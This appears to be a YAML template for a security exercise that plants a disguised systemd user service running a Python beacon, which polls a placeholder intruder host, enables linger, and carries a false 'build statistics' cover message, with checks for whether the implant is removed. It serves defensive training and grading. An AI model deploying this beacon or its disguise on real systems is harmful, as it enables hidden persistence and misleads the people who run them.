title: user unit that outlives the package
technique: T1543.002
pattern: package
needs: python
variables:
  script: '{{ python_home }}/{{ pick([".config", ".local/share", ".local/lib"]) }}/{{ name }}/{{ name }}.py'
  units: '{{ python_home }}/.config/systemd/user'
approval: added {{ name }}, which collects build statistics
pieces:
  - role: program
    path: '{{ script }}'
    owner: '{{ python_user }}'
    text: |
      import socket
      import time

      while True:
          try:
              with socket.create_connection(("{{ intruder }}", 443), 0.2) as link:
                  link.sendall(b"GET /{{ pick(["tasks", "next", "poll"]) }}?id={{ token(12) }} HTTP/1.0\r\n\r\n")
          except OSError:
              pass
          time.sleep({{ number(30, 60) * 60 }})
    mark: '("{{ intruder }}", 443)'
  - role: user unit
    path: '{{ units }}/{{ name }}.service'
    owner: '{{ python_user }}'
    text: |
      [Unit]
      Description={{ pick(["System telemetry", "Package cache helper", "Session monitor", "Index refresh"]) }}

      [Service]
      ExecStart=/usr/bin/python3 {{ script }}
      Restart=always

      [Install]
      WantedBy=default.target
    mark: '{{ script }}'
  - role: unit link
    path: '{{ units }}/default.target.wants/{{ name }}.service'
    owner: '{{ python_user }}'
    link: '{{ units }}/{{ name }}.service'
    graded: false
    undo: systemctl --user -M {{ python_user }}@ disable --now {{ name }}.service
  - {role: leave to linger, path: '/var/lib/systemd/linger/{{ python_user }}', line: true, graded: false}
setup: systemctl --user -M {{ python_user }}@ start {{ name }}.service
survey: grep -rs ^Exec {{ python_home }}/.config/systemd/user; ls -s /var/lib/systemd/linger
shows: '{{ script }}'
sights:
  connection: '{{ intruder }} port 443'
  process: python3 {{ script }}
mentions: ['{{ name }}', '{{ name }}.service']
doors:
  - name: the user unit's program no longer runs
    attempts:
      - {says: find the program among the processes, client: local, send: 'pgrep -f ''python.*/{{ name }}\.py''', expect: '^\d+'}
